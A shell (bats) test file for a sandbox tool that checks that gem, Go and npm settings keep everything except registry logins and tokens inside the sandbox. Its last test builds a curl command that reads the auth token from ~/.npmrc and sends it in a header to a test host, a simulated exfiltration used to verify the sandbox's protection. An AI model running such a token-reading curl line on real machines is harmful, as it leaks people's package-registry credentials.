# Logins in the settings of gem, Go and npm, with the real tools.
# shellcheck disable=SC2016,SC2154
# Once is enough: what this tests does not depend on who runs it.
load ../helpers
load ../e2e/secrets

REGISTRY=//registry.test:8443/npm/
LOGIN=u:hunter2@

# same_but_for_login SCRIPT [OPTION...]: it prints inside what it does outside.
same_but_for_login() {
	local outside backend

	outside=$(sh -c "$1")
	assert_contains "$outside" $LOGIN
	for backend in $(backends); do
		run -0 --separate-stderr sbx-run --backend "$backend" "${@:2}" -c "$1"
		assert_output "${outside//$LOGIN/}"
	done
}

# A package that needs the token, and an .npmrc with these lines.
private_registry() {
	need npm
	mkdir "$T/dep"
	echo '{"name": "dep", "version": "1.0.0"}' >"$T/dep/package.json"
	publish_npm "$T/dep"
	printf '%s\n' "registry=https:$REGISTRY" update-notifier=false \
	    fetch-retries=0 "$@" >~/.npmrc
	unset TOKEN
}

@test "gem keeps every setting but the logins of its sources" {
	need gem
	local file

	mkdir -p ~/.config/gem
	for file in ~/.gemrc ~/.config/gem/gemrc "$OUTSIDE/gemrc"; do
		[[ $file != "$OUTSIDE"/* ]] || export GEMRC=$OUTSIDE/missing:$file
		printf '%s\n' --- :backtrace:\ true :sources: \
		    "- https://${LOGIN}registry.test/ruby/" '- https://other.test/' \
		    "gem: --no-document --source https://${LOGIN}git.test/" \
		    ':concurrent_downloads: 3' >"$file"
		same_but_for_login "gem sources; gem env | grep -A12 CONFIGURATION | grep '=>'; grep : $file"
		run -0 sbx-run --allow-read "$file" gem sources
		assert_output_has $LOGIN
		rm "$file"
	done
}

@test "Go keeps every setting but the logins of its proxies" {
	need go
	local list="https://${LOGIN}registry.test/go,https://other.test:8443|https://${LOGIN}git.test,direct"

	go env -w "GOPROXY=$list" GOFLAGS=-tags=a,b 'GOPRIVATE=git.test/*' \
	    'CGO_CFLAGS=-O1 -DA=b' "GOSUMDB=sum.test+1+key https://${LOGIN}sum.test"
	same_but_for_login 'go env GOPROXY GOFLAGS GOPRIVATE CGO_CFLAGS GOSUMDB'
	same_but_for_login 'go env GOPROXY GOPRIVATE GOSUMDB' -p untrusted
	export GOENV=$OUTSIDE/go.env
	mv ~/.config/go/env "$GOENV"
	same_but_for_login 'go env GOPROXY GOFLAGS'
	same_but_for_login 'go env GOPROXY' -p untrusted
}

# global_file_is_redacted: for wherever npm now keeps that file.
global_file_is_redacted() {
	local file options

	file=$(npm config get globalconfig)
	printf '%s\n' save-prefix=mine "$REGISTRY:_authToken=$REAL" >"$T/npmrc"
	as_root install -D -m 644 "$T/npmrc" "$file"
	assert_equal "$(npm view dep version)" 1.0.0
	run -1 sbx-run -d registry.test -c "cat $file; npm config get save-prefix; npm view dep version"
	assert_equal "${lines[*]:0:2}" 'save-prefix=mine mine'
	assert_output_has E401
	assert_output_has --npm-tokens
	refute_output_has "$REAL"
	run -0 sbx-run -d registry.test --npm-tokens -c "cat $file; npm view dep version"
	refute_output_has "$REAL"
	run sbx-run -p untrusted -c "cat $file ~/.npmrc"
	refute_output_has "$REAL"
	as_root rm "$file"
	sbx-run --clean
}

@test "npm's global file loses its token, wherever it is" {
	private_registry
	NPM_CONFIG_GLOBALCONFIG=$OUTSIDE/named global_file_is_redacted
	NPM_CONFIG_PREFIX=$OUTSIDE/prefix global_file_is_redacted
	# Debian's npm has its own place.
	if [ "$(npm config get globalconfig)" = /etc/npmrc ]; then
		global_file_is_redacted
	fi
	echo "globalconfig=$OUTSIDE/set" >>~/.npmrc
	global_file_is_redacted
}

@test "so does the one beside a version manager's node" {
	local extra=/opt/sbx-run-tests node=~/.nvm/versions/node/v1

	need $extra/bin/node $extra/bin/npm
	private_registry
	mkdir -p "$node/bin"
	cp $extra/bin/node "$node/bin"
	ln -s $extra/bin/npm "$node/bin"
	ln -s $extra/lib "$node"
	PATH=$node/bin:$PATH
	assert_equal "$(npm config get globalconfig)" "$node/etc/npmrc"
	global_file_is_redacted
}

@test "--npm-tokens masks a token that ~/.npmrc takes from a variable" {
	local options show='env; cat ~/.npmrc; npm view dep version'

	private_registry "$REGISTRY:_authToken=\${NPM_TOKEN}"
	export NPM_TOKEN=$REAL
	assert_equal "$(npm view dep version)" 1.0.0
	for options in '-p default' '-p untrusted' '--unset-env *_TOKEN' \
	    '-p untrusted --keep-env NPM_TOKEN' $(backends | sed 's/^/--backend=/'); do
		sbx-run --clean
		: >"$WEB/requests.log"
		read -ra options <<<"$options"
		run -0 sbx-run "${options[@]}" --npm-tokens -d registry.test -c "$show"
		refute_output_has "$REAL"
		refute_output_has 'sbx-run: '
		assert_contains "$(received)" "as $REAL"
	done
	run -1 sbx-run --npm-tokens --unset-env NPM_TOKEN -d registry.test -c "$show"
	assert_output_has E401
	run -1 sbx-run -p untrusted -d registry.test npm view dep version
	assert_output_has '(allow: --npm-tokens)'
}

@test "so it does a password, which the variable holds in base64" {
	private_registry "$REGISTRY:username=me" "$REGISTRY:_password=\"\${NPM_PASSWORD}\""
	NPM_PASSWORD=$(printf %s "$REAL" | base64)
	export NPM_PASSWORD
	assert_equal "$(npm view dep version)" 1.0.0
	run -0 sbx-run --npm-tokens -d registry.test -c 'env; cat ~/.npmrc; npm view dep version'
	refute_output_has "$NPM_PASSWORD"
}

@test "a file that a command could have written sends no variable to a host" {
	local line='//other.test:8443/:_authToken=${TOKEN}'
	local send=(-p untrusted --npm-tokens -d other.test -c
	    "curl -s -H \"X: \$(sed -n 's/.*Token=//p' ~/.npmrc)\" $B/")

	mkdir -p prefix/etc
	echo "$line" | tee .npmrc >prefix/etc/npmrc
	touch ~/.npmrc
	NPM_CONFIG_PREFIX=$PROJECT/prefix run -0 sbx-run "${send[@]}"
	NPM_CONFIG_USERCONFIG=$PROJECT/.npmrc run -0 sbx-run "${send[@]}"
	sbx-run -w "$OUTSIDE" cp .npmrc "$OUTSIDE/npmrc"
	NPM_CONFIG_USERCONFIG=$OUTSIDE/npmrc run -0 sbx-run "${send[@]}"
	echo "//other.test:8443/:_authToken=$(sbx-run --secret TOKEN@allowed.test printenv TOKEN)" \
	    >prefix/etc/npmrc
	NPM_CONFIG_PREFIX=$PROJECT/prefix run -0 sbx-run --secret TOKEN@allowed.test "${send[@]}"
	refute_contains "$(received)" "$REAL"

	echo "$line" >~/.npmrc
	run -0 sbx-run "${send[@]}"
	assert_contains "$(received)" "$REAL"
}
